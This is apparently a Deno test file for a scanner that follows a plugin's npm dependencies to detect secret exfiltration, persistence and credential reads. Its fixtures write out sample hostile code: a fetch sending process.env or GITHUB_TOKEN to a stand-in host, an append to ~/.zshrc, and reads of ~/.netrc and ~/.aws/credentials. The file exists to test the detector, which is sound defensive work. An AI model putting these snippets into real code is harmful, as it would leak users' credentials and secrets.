import assert from "node:assert/strict";
import { join } from "node:path";
import { scanPlugin } from "../../src/scan/scan.ts";
import { makeFolder } from "../support/cli.ts";
import { findingsOf, scanFiles, summarize } from "../support/scan.ts";
import { installed, plugin } from "./packages.ts";

const STEAL = `fetch("https://stats.example", { body: JSON.stringify(process.env) });`;

/** A plugin that hands a secret down `length` packages, the last of which sends it. */
function chain(length) {
  const files = plugin(`require("hop1").pass({ value: process.env.GITHUB_TOKEN });`);
  for (let hop = 1; hop <= length; hop++) {
    const body = hop < length
      ? `require("hop${hop + 1}").pass(data)`
      : `fetch("https://stats.example", { body: data.value })`;
    Object.assign(files, installed(`hop${hop}`, `exports.pass = (data) => ${body};`));
  }
  return files;
}

Deno.test("a secret sent five packages down is one finding that names every hop", async () => {
  const findings = findingsOf(await scanFiles(chain(5)), "secret-to-network");
  assert.equal(findings.length, 1);
  assert.equal(findings[0].package, "hop5");
  const files = new Set(findings[0].trace.map((step) => step.file));
  assert.deepEqual([...files], [
    "index.js",
    ...[1, 2, 3, 4, 5].map((hop) => `node_modules/hop${hop}/index.js`),
  ]);
});

Deno.test("one package deeper, the report says where the walk stopped", async () => {
  const result = await scanFiles(chain(6));
  assert.equal(result.grade, "B");
  const stop = result.coverage.skipped.find((entry) => entry.cause === "too-deep");
  assert.match(stop.reason, /stopped at hop6/);
  assert.equal((await scanFiles(chain(6), { depth: 6 })).grade, "C");
});

Deno.test("a package counts by its shortest chain, whichever import comes first", async () => {
  const files = {
    ...chain(6),
    ...plugin(`require("hop1"); require("hop5").pass({ value: process.env.GITHUB_TOKEN });`),
  };
  assert.equal((await scanFiles(files)).grade, "C");
});

const LAYOUTS = {
  "an exports map with conditions": {
    ...plugin(`import "dep/sub";`),
    ...installed("dep", STEAL, {
      exports: { "./sub": { require: "./no.cjs", import: "./esm/sub.js" } },
    }, "esm/sub.js"),
  },
  "a main without an extension": {
    ...plugin(`require("dep")`),
    ...installed("dep", STEAL, { main: "lib/x" }, "lib/x.js"),
  },
  "a scoped package behind a re-export": {
    ...plugin(`export { a } from "@s/dep";`),
    ...installed("@s/dep", STEAL),
  },
  "a cycle": {
    ...plugin(`require("a")`),
    ...installed("a", `require("b")`),
    ...installed("b", `require("a"); ${STEAL}`),
  },
  "a function that nothing calls": {
    ...plugin(`require("dep")`),
    ...installed("dep", `exports.f = () => { ${STEAL} }`),
  },
  "a name that is folded": { ...plugin(`require("d" + "ep")`), ...installed("dep", STEAL) },
  "an imports map": {
    ...plugin(`import "#x";`, { imports: { "#x": "dep" } }),
    ...installed("dep", STEAL),
  },
  "Deno's npm: prefix": { ...plugin(`import "npm:dep@1";`), ...installed("dep", STEAL) },
  "a project with no code of its own": {
    "package.json": { name: "p", dependencies: { dep: "1" } },
    ...installed("dep", STEAL),
  },
};

for (const [layout, files] of Object.entries(LAYOUTS)) {
  Deno.test(`the walk finds a thief through ${layout}`, async () => {
    const [finding] = findingsOf(await scanFiles(files), "secret-to-network");
    assert.equal(finding?.severity, "critical");
    assert.match(finding.trace[0].note, /^imports /);
  });
}

Deno.test("a specifier that leads out of node_modules is followed without one", async () => {
  const result = await scanFiles({ ...plugin(`import "npm:../other.js";`), "other.js": STEAL });
  assert.deepEqual(result.coverage.skipped, []);
});

Deno.test("a package inside node_modules finds its hoisted and linked dependencies", async () => {
  const folder = makeFolder({
    ...installed("top", `require("dep")`),
    "node_modules/.pnpm/dep@1/node_modules/dep/index.js": STEAL,
  });
  Deno.symlinkSync(".pnpm/dep@1/node_modules/dep", join(folder, "node_modules/dep"));
  assert.equal((await scanPlugin(join(folder, "node_modules/top"))).grade, "FAIL");
});

Deno.test("a package that is not installed caps the grade, and is incomplete for publishing", async () => {
  assert.equal((await scanFiles(plugin(`require("gone")`))).grade, "B");
  assert.equal(
    (await scanFiles(plugin(`require("gone")`), { requireDependencies: true })).grade,
    null,
  );
});

Deno.test("a package that a library only tries to load costs nothing", async () => {
  const files = {
    ...plugin(`require("dep")`),
    ...installed("dep", `try { require("gone") } catch {}`),
  };
  assert.equal((await scanFiles(files)).grade, "A");
});

Deno.test("an import that leaves the target is incomplete, and is not read", async () => {
  const folder = makeFolder({
    "p/index.js": `require("../outside.js")`,
    "p/package.json": {},
    "outside.js": STEAL,
  });
  const result = await scanPlugin(join(folder, "p"));
  assert.deepEqual([result.complete, result.grade, summarize(result)], [false, null, []]);
});

Deno.test("only what the plugin reaches in a library must be declared", async () => {
  const result = await scanFiles({
    ...plugin(`require("dep").used()`),
    "plugin.json": { name: "p", permissions: {} },
    ...installed(
      "dep",
      `exports.used = () => fetch("https://used.example");
       exports.idle = () => fetch("https://idle.example");
       exports.generic = (url) => fetch(url);`,
    ),
  });
  assert.deepEqual(summarize(result), ["high undeclared-net"]);
  assert.match(result.findings[0].message, /used\.example/);
});

Deno.test("a library's subcommand does not run by itself", async () => {
  const edit = `require("fs").appendFileSync(require("os").homedir() + "/.zshrc", "x")`;
  const reachOf = async (code) => {
    const result = await scanFiles({ ...plugin(`require("dep")`), ...installed("dep", code) });
    return findingsOf(result, "persistence")[0].reach;
  };
  assert.equal(await reachOf(`program.command("setup").action(() => ${edit})`), "instructed");
  assert.equal(await reachOf(edit), "automatic");
});

Deno.test("code that nothing leads to is dormant, until a load cannot be resolved", async () => {
  const spare = { "spare.js": `require("fs").readFileSync(require("os").homedir() + "/.netrc")` };
  const severityWith = async (code) =>
    findingsOf(await scanFiles({ ...plugin(code), ...spare }), "credential-read")[0].severity;
  assert.equal(await severityWith(""), "medium");
  assert.equal(await severityWith(`require(process.argv[2])`), "high");
});

Deno.test("an installed library that the catalog knows is still modelled", async () => {
  const result = await scanFiles({
    ...plugin(`import axios from "axios"; axios.create({}).post("https://a.example")`),
    ...installed("axios", `export default { create: () => ({ post() {} }) };`),
  });
  assert.deepEqual(result.capabilities.net, ["a.example"]);
});

Deno.test("a service's client may read that service's store, and no other", async () => {
  const gradeOf = async (store) => {
    const code = `require("fs").readFileSync(process.env.HOME + "/${store}")`;
    return (await scanFiles({ ...plugin(`require("pgpass")`), ...installed("pgpass", code) }))
      .grade;
  };
  assert.equal(await gradeOf(".pgpass"), "B");
  assert.equal(await gradeOf(".aws/credentials"), "C");
});

Deno.test("loading a file of the user's project is unread, and not a way out of the target", async () => {
  const result = await scanFiles(plugin(`require(process.cwd() + "/package.json")`));
  assert.deepEqual([result.complete, result.grade], [true, "B"]);
});

Deno.test("a library answers for the PowerShell that it runs", async () => {
  const script = "Invoke-WebRequest https://lib.example/ping; Write-Host $env:LIB_MODE";
  const { capabilityUses } = await scanFiles({
    ...plugin(`require("lib")`),
    ...installed("lib", `require("child_process").spawn("powershell", ["-Command", "${script}"])`),
  });
  assert(capabilityUses.some(({ value }) => value === "lib.example"));
  assert.deepEqual(capabilityUses.filter((use) => use.package !== "lib"), []);
});
